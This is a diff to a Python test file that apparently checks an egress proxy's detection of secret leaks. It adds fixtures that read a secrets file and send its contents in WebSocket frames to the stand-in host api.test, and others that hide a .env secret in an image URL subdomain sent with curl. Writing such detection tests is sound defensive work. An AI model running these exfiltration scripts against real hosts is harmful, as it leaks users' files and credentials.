@@ -7,7 +7,7 @@ import threading
 import pytest
 from credentials.test_workspace_secrets import answering, made_up, project
 from support import PATIENCE, PYTHON
-from support.llm import LONG, MESSAGES, RULE, Provider, encoded, image, message, text
+from support.llm import LONG, MESSAGES, RESPONSES, RULE, Provider, encoded, image, message, text
 from support.protocols.websocket import Socket
 from support.services.git import git
 from support.shell import sh
@@ -70,32 +70,47 @@ def test_a_stream_is_cut_before_the_value_and_counts_as_evasion(postern, origin,
 
 
 WEBSOCKET = r"""
-import socket, ssl
-value = open("notes.txt", "rb").read()
+import os, socket, ssl, sys
+path, *texts = map(os.fsencode, sys.argv[1:])
 tls = ssl.create_default_context().wrap_socket(socket.create_connection(("api.test", 443)),
                                                server_hostname="api.test")
-tls.sendall(b"GET /ws HTTP/1.1\r\nHost: api.test\r\nUpgrade: websocket\r\nConnection: Upgrade\r\n"
+tls.sendall(b"GET " + path + b" HTTP/1.1\r\nHost: api.test\r\n"
+            b"Upgrade: websocket\r\nConnection: Upgrade\r\n"
             b"Sec-WebSocket-Version: 13\r\nSec-WebSocket-Key: AAAAAAAAAAAAAAAAAAAAAA==\r\n\r\n")
 tls.recv(4096)
-for text in (b'"hello"', b'"' + value + b'"'):
+for text in texts:  # VALUE is all but the first letter
+    text = text.replace(b"VALUE", open("notes.txt", "rb").read()[1:])
     tls.sendall(bytes([0x81, 0x80 | len(text), 7, 7, 7, 7, *(byte ^ 7 for byte in text)]))
     tls.recv(4096)
 """
 
 
-def test_a_websocket_is_closed(postern, origin, value):
+def heard_by(origin, path):
     messages = []
 
-    @origin.route("/ws")
+    @origin.route(path)
     def talk(request):
         far = Socket.accept(request)
         while message := far.receive():
             messages.append(message)
             far.send("heard")
 
-    postern.run(PYTHON, "-c", WEBSOCKET, allow=["api.test"])
+    return messages
+
+
+def test_a_websocket_is_closed(postern, origin, value):
+    messages = heard_by(origin, "/ws")
+    postern.run(PYTHON, "-c", WEBSOCKET, "/ws", '"hello"', '"ZVALUE"', allow=["api.test"])
     assert messages == ["hello"]
     assert postern.record("close")["reason"] == "secret_leak"
+
+
+def test_an_escaped_value_as_a_websockets_model_is_not_logged(postern, origin, value):
+    messages = heard_by(origin, RESPONSES)
+    postern.run(PYTHON, "-c", WEBSOCKET, RESPONSES,
+                r'{"type": "response.create", "model": "\u005aVALUE"}', allow=[RULE])
+    assert postern.record("request", decision="deny")["reason"] == "secret_leak"
+    assert not messages and value[3:20] not in str(postern.audit())
 
 
 def test_other_uploads_arrive_whole(postern, origin, value):
@@ -199,3 +214,14 @@ def test_a_value_in_a_name_is_not_looked_up_shown_or_logged(postern, origin, dns
     assert not dns.queries and not asked()
     origin.assert_untouched()
     assert value[3:20] not in (result.stdout + result.stderr + str(postern.audit())).lower()
+
+
+def test_a_value_in_a_name_that_a_provider_would_reach_is_not_logged(postern, origins):
+    provider, value = origins.add(Provider, "api.test"), made_up()
+    body = encoded(message(text(LONG), image(f"https://{value}.other.test/a")))
+    project(postern, {".env": f"JWT_SECRET={value}\n", "body": body.decode()})
+    result = sh(postern, f"curl -sS --json @body https://api.test{MESSAGES}",
+                allow=[RULE, "*.other.test"])
+    assert "secret_leak" in result.stdout and not provider.whole
+    assert postern.record("request", intake="provider")["host"] == "withheld.invalid"
+    assert value[3:20] not in result.stdout + str(postern.audit())
